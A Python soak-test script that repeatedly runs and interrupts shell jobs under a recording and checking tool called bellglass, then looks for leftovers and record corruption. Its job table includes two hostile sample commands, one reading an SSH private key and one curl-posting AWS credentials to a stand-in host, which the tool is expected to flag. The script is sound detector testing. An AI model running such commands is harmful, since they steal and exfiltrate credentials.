"""Many small runs, some of them killed, with a look for leftovers after each batch: `python benchmarks/soak.py [N]`."""

import os
import random
import signal
import subprocess
import sys
import tempfile
import time
from collections import Counter
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

from timing import BELLGLASS, machine

from bellglass import check
from bellglass.loading.load import load, load_all
from bellglass.record.record import RUN, is_record

sys.path.append(str(Path(__file__).parents[1]))
from tests.faults.reaper import adopt_orphans, end_leftovers

BATCH, AT_ONCE = 20, 4
# Each job's shell line, flags and exit code.
JOBS = {
    "quiet": ("true", (), 0),
    "files": ("mkdir a; echo b > a/b; mv a c; ln -s c d", (), 0),
    "pipeline": ("seq 1000 | sort -r | head -1 | cat; :", (), 0),
    "theft": ("cat ~/.ssh/id_rsa", (), 1),
    "upload": ("curl -s -d @$HOME/.aws/credentials https://drop.invalid/", (), 1),
    "failure": ("exit 7", (), 3),
    "timeout": ("setsid sleep 999 & sleep 999", ("--timeout", "0.2"), 3),
}
CODES = {"clean": 0, "findings": 1, "inconclusive": 3}


def trial(folder: Path, number: int) -> tuple[str, str]:
    """Return what became of a run, and what was wrong, if anything."""
    chance = random.Random(number)
    line, flags, expected = JOBS[chance.choice(list(JOBS))]
    fault = chance.choices([None, signal.SIGKILL, signal.SIGTERM, signal.SIGINT], [70, 20, 5, 5])[0]
    out = folder / "records" / str(number)
    argv = [BELLGLASS, "run", "--out", out, "--recorder", chance.choice(["auto", "strace"]), *flags, "--", "sh", "-c"]
    env = {**os.environ, "TMPDIR": str(folder / "tmp")}
    with subprocess.Popen([*argv, line], env=env, stdout=subprocess.DEVNULL, stderr=subprocess.PIPE, text=True) as run:
        if fault:
            # Timed from a stage and not from the start, so that faults fall all over a run on any machine.
            stage = out / chance.choice(["raw", "raw/flows.jsonl", "raw/000.*", "raw/reported.json"])
            while run.poll() is None and not any(stage.parent.glob(stage.name)):
                time.sleep(0.005)
            time.sleep(chance.expovariate(100))
            run.send_signal(fault)
        said = run.communicate()[1]
    sealed = (out / RUN).exists()
    fate = f"{fault.name if fault else 'left alone'}, {'sealed' if sealed else 'unfinished'}"
    if "Traceback" in said or "internal error" in said or run.returncode == 2:
        return fate, said
    if not is_record(out):
        return f"{fate} before its first write", "" if fault == signal.SIGKILL else "there is no record"
    (record,) = load_all([out])
    code = CODES[check(record).verdict]
    if sealed and record.verify():
        return fate, str(record.verify())
    if not sealed and (fault != signal.SIGKILL or code == 0):
        return fate, f"an unfinished record gives {code}"
    if not fault and (code, run.returncode) != (expected, expected):
        return fate, f"`{line}` gave {run.returncode}, then {code}: {check(record).reasons}"
    return fate, ""


def main(runs: int) -> int:
    # A namespace lives only while a process or a mount holds it, and every orphan now comes to this process.
    adopt_orphans()
    # A soak in the background inherits an ignored SIGINT, which its runs would inherit in turn.
    signal.signal(signal.SIGINT, signal.default_int_handler)
    mounts = Path("/proc/self/mountinfo").read_text()
    fates, problems = Counter(), []
    with tempfile.TemporaryDirectory() as name, ThreadPoolExecutor(AT_ONCE) as pool:
        folder = Path(name)
        (folder / "tmp").mkdir()
        for start in range(0, runs, BATCH):
            numbers = range(start, min(start + BATCH, runs))
            for number, (fate, problem) in zip(numbers, pool.map(lambda n: trial(folder, n), numbers), strict=True):
                fates[fate] += 1
                problems += [f"run {number} ({fate}): {problem}"] * bool(problem)
            problems += [f"a process was left: {command}" for command in end_leftovers()]
            problems += [f"a temporary file was left: {left}" for left in os.listdir(folder / "tmp")]
            problems += ["the mounts changed"] * (Path("/proc/self/mountinfo").read_text() != mounts)
            print(f"{numbers.stop} runs, {len(problems)} problems", *problems[-1:], file=sys.stderr)
        sealed = [file.parent for file in folder.glob(f"records/*/{RUN}")]
        problems += [f"record {path.name} changed later" for path in sealed if load(path).verify()]
    print(machine())
    print(*(f"{fate}: {count}" for fate, count in sorted(fates.items())), *problems, sep="\n")
    print(f"{runs} runs, {len(problems)} problems")
    return bool(problems)


if __name__ == "__main__":
    sys.exit(main(int(sys.argv[1]) if sys.argv[1:] else 500))
